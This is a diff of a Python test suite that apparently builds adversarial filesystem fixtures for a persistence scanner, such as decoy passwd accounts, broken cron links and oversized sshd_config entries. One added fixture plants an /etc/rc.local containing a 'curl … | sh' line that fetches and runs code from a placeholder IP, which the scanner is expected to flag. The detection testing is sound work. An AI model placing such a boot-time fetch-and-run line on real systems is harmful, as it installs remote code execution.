@@ -283,14 +283,21 @@ def endless_package_lists(root, size):
 
 @assault
 def accounts_before_the_real_ones(root, size):
-    """With homes as useradd makes them."""
+    """The real ones find no room in the arena. Some decoys have homes, as useradd makes them."""
     count = size(100, 100_000)
     passwd = root / "etc/passwd"
     passwd.write_text("".join(f"a{n}:x:{200_000 + n}:1000::/home/a{n}:/bin/sh\n" for n in range(count))
                       + passwd.read_text())
-    for n in range(count):
+    for n in range(size(100, 3000)):
         fill(root / f"home/a{n}", [".bashrc", ".profile"])
-    return None, []
+    return size(None, "/etc/passwd: accounts from line"), []
+
+
+@assault
+def profile_scripts(root, size):
+    many(root, "/etc/profile.d/{}.sh", size(200, 100_000), "umask 022\nalias l='ls -l'\n" * size(1, 100))
+    write(root, "/etc/rc.local", "#!/bin/sh\ncurl -s http://203.0.113.9/x | sh\n", mode=0o755)
+    return None, ["/etc/rc.local"]
 
 
 @assault
@@ -341,9 +348,9 @@ def containers(root, size):
 @assault
 def broken_links(root, size):
     """Each is a gap, with a long path to redact and print."""
-    for n in range(size(1100, 500_000)):
+    for n in range(size(2100, 500_000)):
         os.symlink(f"/{'gone=1 ' * 30}/" * size(1, 15), f"{root}/etc/cron.d/l{n}")
-    return None, []
+    return "more gaps in the area 'persistence'", []
 
 
 @assault
@@ -391,8 +398,9 @@ def endless_command(root, size):
 
 @assault
 def endless_key_files(root, size):
+    """Every account runs out of time, and each must still get some."""
     append(root, "/etc/ssh/sshd_config", "AuthorizedKeysFile .ssh/authorized_keys\n"
-           + f"AuthorizedKeysFile {(maze(root, size) + '/%u ') * 5000}\n" * 4)
+           + f"AuthorizedKeysFile {(maze(root, min) + '/%u ') * 5000}\n" * 4)
     return RAN_OUT, []
 
 
